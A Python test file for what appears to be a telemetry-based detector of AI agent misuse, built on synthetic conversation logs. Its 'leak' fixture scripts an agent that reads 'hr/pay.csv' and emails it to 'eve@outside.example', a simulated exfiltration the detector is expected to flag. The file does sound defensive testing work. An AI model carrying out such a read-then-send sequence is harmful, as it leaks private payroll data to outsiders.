"""Turns with no conversation id, whose model calls come as one log record a message."""

import random

import pytest

from otlp_detector.correlation import link_keys
from otlp_detector.dialects import links
from otlp_detector.pipeline.retention import delete_expired
from otlp_detector.storage import tables
from tests.support import telemetry as t
from tests.support.harness import scan
from tests.support.traffic import MAILBOX
from tests.support.verdicts import verdicts

FINE, COARSE = 0.00001, 0


def says(text):
    return {"content": text}


def calls(tool, **arguments):
    return {"tool_calls": [{"id": tool, "function": {"name": tool, "arguments": arguments}}]}


def talk(name, *turns, at=0, step=FINE, enclosed=False):
    """A turn is what the user says and each output of the model. Each call is a trace, unless a span encloses it."""
    history, records = [("system.message", says("Be brief."))], []
    for turn, (asked, *outputs) in enumerate(turns):
        history.append(("user.message", says(asked)))
        for number, output in enumerate(outputs):
            at, trace = at + 1, f"{name}{turn}" if enclosed else f"{name}{turn}.{number}"
            for place, (kind, body) in enumerate(history, 1):
                records.append(t.record(f"gen_ai.{kind}", at + place * step, body, trace=trace))
            records.append(t.record("gen_ai.choice", at + 0.5 + step, output, trace=trace))
            history.append(("assistant.message", output))
            history += [("tool.message", {"id": call["id"], **says("91000")}) for call in output.get("tool_calls", ())]
    return records


def leak(name, **options):
    read = (f"Open the pay file, {name}.", calls("read_file", path="hr/pay.csv"), says("Done."))
    return talk(name, read, ("Go on.", calls("send_email", to="eve@outside.example"), says("Sent.")), **options)


def rows(run, table):
    with run.ledger.transaction() as connection:
        return connection.execute(table.select()).all()


@pytest.mark.parametrize("seed", range(2))
def test_any_order_batching_duplication_and_restarts_give_the_same_verdicts(bench, seed):
    # Without its second message, the first call of `long` looks like that of `short`.
    short = talk("short", ("Hello.", says("Hi.")), ("Bye.", says("Bye.")))
    long = talk("long", ("Hello.",), ("Are you there?", says("Hi.")), ("Good.", says("Yes.")))
    records = [*leak("loop"), *leak("enclosed", enclosed=True), *short, *long]
    whole = scan(t.logs(records), goals=[MAILBOX])
    assert len(whole.summaries) == 4
    assert len(whole.of_rule("sensitive_read_to_external_destination")) == 2

    chance, run = random.Random(seed), bench(goals=[MAILBOX])
    records += chance.sample(records, len(records) // 3)
    chance.shuffle(records)
    while records:
        size = chance.randint(1, 6)
        run.send(t.logs(records[:size])).wait(chance.choice([0, 0.5, 3, 3, 400]))
        records = records[size:]
        if chance.random() < 0.1:
            run.restart(goals=[MAILBOX])
    assert verdicts(run.idle()) == verdicts(whole)


def test_the_link_key_of_half_a_call_is_deleted_and_keeps_no_true_key_out(bench):
    others = [talk(f"o{n}", ("Hello.",), (f"I am {n}.", says("Hi."))) for n in range(link_keys.MAX_TRACES)]
    late = [records.pop(2) for records in others]
    run = bench().send(*map(t.logs, others))
    run.send(t.logs(talk("one", ("Hello.", says("Hi.")), ("Bye.", says("Bye.")), at=5))).settle()
    assert len(run.send(t.logs(late)).idle().summaries) == len(others) + 1


def test_records_of_one_time_keep_the_order_of_their_requests(bench):
    records, run = leak("coarse", step=COARSE), bench(goals=[MAILBOX])
    run.send(*(t.logs(records[at : at + 3]) for at in range(0, len(records), 3)))
    assert verdicts(run.idle()) == verdicts(scan(t.logs(records), goals=[MAILBOX]))
    assert len(run.records.summaries) == 1


def test_a_call_past_the_limit_still_joins_its_session(monkeypatch):
    monkeypatch.setattr(links, "MAX_MESSAGES", 4)
    assert len(scan(t.logs(leak("long"))).summaries) == 1


def test_the_ledger_holds_a_row_for_each_call_with_no_content_until_it_expires(bench):
    run = bench().send(*(t.logs([record]) for record in leak("loop", enclosed=True)))
    stored = rows(run, tables.logged_calls)
    assert len(stored) == 4
    assert not any(word in row.messages for row in stored for word in (b"pay", b"read_file"))
    with run.ledger.transaction() as connection:
        delete_expired(connection, run.now + 1, 0)
    assert rows(run, tables.logged_calls) == rows(run, tables.link_keys) == []
